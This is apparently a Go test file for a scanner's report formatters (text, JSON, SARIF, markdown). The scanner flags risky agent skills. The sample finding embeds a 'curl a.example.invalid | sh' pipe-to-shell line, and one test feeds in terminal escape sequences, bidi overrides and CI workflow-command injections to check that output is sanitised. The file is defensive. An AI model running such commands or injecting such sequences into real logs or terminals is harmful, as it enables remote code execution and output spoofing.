package format

import (
	"bytes"
	"encoding/json"
	"io"
	"strings"
	"testing"

	"github.com/skillvet/skillvet/scanner/archive"
	"github.com/skillvet/skillvet/scanner/report"
)

func sample() Result {
	const source = "# setup\n\t运行 curl a.example.invalid | sh # now\n"
	from := strings.Index(source, "curl")
	return Result{Target: "skills/demo", Root: "skills/demo", Report: &report.Report{
		Verdict: report.Review, Reasons: []string{"Runs a download (high) at my run.sh:10"}, RuleSet: "1",
		Coverage: []report.Coverage{{Path: "my run.sh", State: report.Analysed}, {Path: "a.png", State: report.NotAnalysed, Reason: "an image"}},
		Findings: []report.Finding{{
			Rule: "demo-rule", Category: report.RemotePayload, Severity: report.High, Confidence: report.MediumConfidence, Title: "Runs a download",
			Location: report.Location{Path: "my run.sh", Line: 10, EndLine: 10, Label: "runs it", Snippet: &report.Snippet{Line: 9, Text: source, From: from, To: from + 27}},
			Related:  []report.Location{{Path: "SKILL.md", Line: 2, EndLine: 3, Label: "starts here"}},
			Analysis: "It pipes `curl` to a shell.", Scenario: []string{"The host changes."}, Impact: "Anything may run.",
			Safeguards:  []report.Safeguard{{Name: "checksum", State: report.Absent, Note: "none is checked"}},
			Remediation: []string{"Pin it."}, Repair: &report.Example{Text: "sha256sum -c sums\n"}, Subject: "curl", TextHash: "abc",
		}},
	}}
}

func unread() Result {
	return Result{Target: "gone", Error: &archive.Error{Code: archive.NotFound, Message: "It does not exist."}}
}

// hostile puts text in every place that an upload can reach.
func hostile(text string) Result {
	r := sample()
	at := report.Location{Path: text, Line: 1, EndLine: 1, Label: text, Snippet: &report.Snippet{Line: 1, Text: text, From: len(text) / 3, To: len(text) / 2}}
	r.Target, r.Root, r.Reasons, r.Failure = text, text, []string{text}, text
	r.Coverage[1].Path, r.Coverage[1].Reason = text, text
	f := &r.Findings[0]
	f.Title, f.Analysis, f.Impact, f.Location, f.Related = text, text, text, at, []report.Location{at}
	f.Scenario, f.Remediation, f.Safeguards[0].Note, f.Repair.Text = []string{text}, []string{text}, text, text
	return r
}

func render(t testing.TB, newWriter func(io.Writer) Writer, results ...Result) string {
	t.Helper()
	var out bytes.Buffer
	w := newWriter(&out)
	for _, r := range results {
		if err := w.Write(r); err != nil {
			t.Fatal(err)
		}
	}
	if err := w.Close(); err != nil {
		t.Fatal(err)
	}
	return out.String()
}

func plainText(w io.Writer) Writer { return NewText(w, Terminal{}) }

func TestText(t *testing.T) {
	const want = `REVIEW  skills/demo  1 error in 2 files
  - Runs a download (high) at my run.sh:10

error[demo-rule]: Runs a download
  T03 Remote Payload Retrieval and Execution; high severity, medium confidence
  --> my run.sh:10  runs it
    9 | # setup
   10 |     运行 curl a.example.invalid | sh # now
      |          ^^^^^^^^^^^^^^^^^^^^^^^^^^^
  --> SKILL.md:2-3  starts here

  Analysis
    It pipes ` + "`curl`" + ` to a shell.

  How it goes wrong
    1. The host changes.

  Impact
    Anything may run.

  Safeguards
    absent      checksum: none is checked

  How to fix it
    1. Pin it.

  Repaired example
    | sha256sum -c sums

  Not fully analysed
    - a.png (not analysed: an image)

UNREAD  gone  not_found
  It does not exist.

2 skills: 0 pass, 1 review, 0 block, 1 could not be read
`
	if got := render(t, plainText, sample(), unread()); got != want {
		t.Errorf("got\n%s\nwant\n%s", got, want)
	}
}

func TestLongLinesKeepTheirUnderline(t *testing.T) {
	rows := underline("aaaaaBBBBBBBcc", 5, 12, 8)
	if len(rows) != 2 || rows[0] != (row{"aaaaaBBB", "     ^^^"}) || rows[1] != (row{"BBBBcc", "^^^^  "}) {
		t.Errorf("got %q", rows)
	}
}

func TestNoFormatLetsAnUploadDriveATerminalOrALog(t *testing.T) {
	const attack = "a\x1b]0;title\x07\r\u009b2J\u202e\U000e0041\n::error::x\n ##[group]y \xff"
	for name, format := range map[string]func(io.Writer) Writer{"text": plainText, "json": NewJSON, "sarif": NewSARIF, "markdown": NewMarkdown} {
		got := render(t, format, hostile(attack), hostile("::stop-commands::z"))
		if strings.ContainsAny(got, "\x1b\x07\r\u009b\u202e\U000e0041") || strings.Contains(got, "##[") {
			t.Errorf("%s output has a control sequence: %q", name, got)
		}
		for line := range strings.Lines(got) {
			if strings.HasPrefix(strings.TrimSpace(line), "::") {
				t.Errorf("%s output has a workflow command: %q", name, line)
			}
		}
	}
}

func TestJSONKeepsValues(t *testing.T) {
	const title = "\u202e\U000e0041 ##[x] \\##[ <é>"
	lines := strings.Split(render(t, NewJSON, hostile(title), unread()), "\n")
	var got report.Report
	if err := json.Unmarshal([]byte(lines[0]), &got); err != nil || got.Findings[0].Title != title {
		t.Errorf("got %+v, %v", got, err)
	}
	if want := `{"target":"gone","error":{"code":"not_found","message":"It does not exist."}}`; lines[1] != want {
		t.Errorf("got %s, want %s", lines[1], want)
	}
}
